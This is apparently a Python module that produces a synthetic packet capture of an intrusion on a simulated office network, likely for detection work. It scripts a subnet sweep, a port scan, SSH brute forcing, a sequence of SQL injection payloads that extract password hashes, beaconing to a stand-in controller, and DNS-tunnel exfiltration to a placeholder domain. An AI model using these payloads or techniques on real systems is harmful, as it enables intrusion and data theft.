"""The same office, on the day that the warehouse's workstation breaks into the intranet server."""

from base64 import b32encode
from dataclasses import replace
from urllib.parse import quote_plus

from samples.lan import GATEWAY, INTRANET, NAMES, SUBNET, WAREHOUSE, Lan, full_name
from samples.office import DURATION, ordinary_day, page
from samples.traffic import Host, dns, http, ssh, tls

CONTROLLER, CONTROLLER_NAME = GATEWAY.remote("203.0.113.66", hops=17), "api.status-check.example"
TUNNEL_DOMAIN = "t.sync-relay.example"
OPEN_PORTS = (22, 80)
SCANNED_PORTS = (*range(1, 201), 389, 443, 445, 631, 993, 1433, 2049, 3306, 3389, 5432, 5900, 6379, 8080, 8443, 9200)
GUESSING_BANNER = "SSH-2.0-libssh_0.10.6"
INJECTIONS = (
    ("42'", 500),
    ("42' AND '1'='1", 200),
    ("42' AND '1'='2", 200),
    ("42' OR 1=1-- -", 200),
    ("42' ORDER BY 4-- -", 500),
    ("42' ORDER BY 3-- -", 200),
    ("0' UNION SELECT NULL,NULL,NULL-- -", 200),
    ("0' UNION SELECT 1,@@version,database()-- -", 200),
    ("0' UNION SELECT 1,table_name,3 FROM information_schema.tables-- -", 200),
    ("0' UNION SELECT 1,column_name,3 FROM information_schema.columns WHERE table_name='users'-- -", 200),
    ("0' UNION SELECT id,login,password_hash FROM users-- -", 200),
)


def day_of_the_intrusion() -> Lan:
    lan = ordinary_day()
    lan.plan(182.4, sweep)
    lan.plan(221.8, scan_ports)
    for attempt in range(14):
        lan.plan(270 + 7 * attempt + lan.rng.random(), guess_passwords)
    lan.plan(368.5, break_in)
    lan.plan(452.6, inject_sql)
    time = 540.3
    while time < DURATION:
        lan.plan(time, call_home)
        time += 30 * lan.rng.uniform(0.85, 1.15)
    lan.plan(965.1, tunnel_out)
    return lan


def sweep(lan: Lan) -> None:
    """Ask for every address of the subnet, and ping those that answer."""
    present = {host.ip: host for host in (GATEWAY, *NAMES)}
    for ip in (f"{SUBNET}.{number}" for number in range(1, 255)):
        if ip != WAREHOUSE.ip:
            lan.capture.wait(lan.rng.uniform(0.01, 0.03)).arp(WAREHOUSE, Host(ip), answered=False)
            if ip in present:
                lan.capture.wait_for(present[ip]).arp_reply(present[ip], WAREHOUSE)
                lan.capture.ping(WAREHOUSE, present[ip], b"")


def scan_ports(lan: Lan) -> None:
    for port in lan.rng.sample(SCANNED_PORTS, len(SCANNED_PORTS)):
        probe = lan.capture.half_open if port in OPEN_PORTS else lan.capture.refused
        # A scanner writes its own packets, with any TTL and one source port.
        probe(replace(WAREHOUSE, ttl=lan.rng.randint(37, 59)), INTRANET, port, source_port=41873)
        lan.capture.wait(lan.rng.uniform(0.002, 0.02))


def guess_passwords(lan: Lan) -> None:
    """The server hangs up after three."""
    connection = lan.connect(WAREHOUSE, INTRANET, 22)
    ssh.login(connection, failures=3, succeeds=False, client_banner=GUESSING_BANNER)
    connection.close(by_server=True)


def break_in(lan: Lan) -> None:
    """The right guess, a look around, and an implant copied over."""
    with lan.connect(WAREHOUSE, INTRANET, 22) as connection:
        ssh.login(connection, failures=1, client_banner=GUESSING_BANNER)
        for keystrokes, output in ((2, 60), (8, 130), (11, 1400)):
            ssh.command(connection.wait(lan.rng.uniform(3, 9)), keystrokes, output)
        ssh.exchange(connection.wait(6), 12_000, ssh.KEYSTROKE)


def inject_sql(lan: Lan) -> None:
    for text, status in INJECTIONS:
        request = http.request(f"/products?id={quote_plus(text)}", host=full_name(INTRANET))
        body = page(lan.rng) if status == 200 else b"You have an error in your SQL syntax"
        with lan.connect(WAREHOUSE, INTRANET, 80) as connection:
            connection.exchange(request, http.response(status, body))
        lan.capture.wait(lan.rng.uniform(1, 7))


def call_home(lan: Lan) -> None:
    with lan.connect(INTRANET, CONTROLLER, 443, CONTROLLER_NAME) as connection:
        tls.handshake(connection, CONTROLLER_NAME)
        tls.exchange(connection, lan.rng.randint(208, 224), 96)


def tunnel_out(lan: Lan) -> None:
    """Encrypted data leaves in the names asked of the office's own resolver."""
    lan.reach(INTRANET, GATEWAY)
    for number in range(120):
        labels = [b32encode(lan.rng.randbytes(35)).decode().lower() for _ in range(2)]
        name = ".".join([*labels, f"{number:x}", TUNNEL_DOMAIN])
        dns.lookup(lan.capture, INTRANET, replace(GATEWAY, round_trip=0.05), name, dns.txt(b"ok %x" % number, ttl=0))
        lan.capture.wait(lan.rng.uniform(0.2, 0.9))
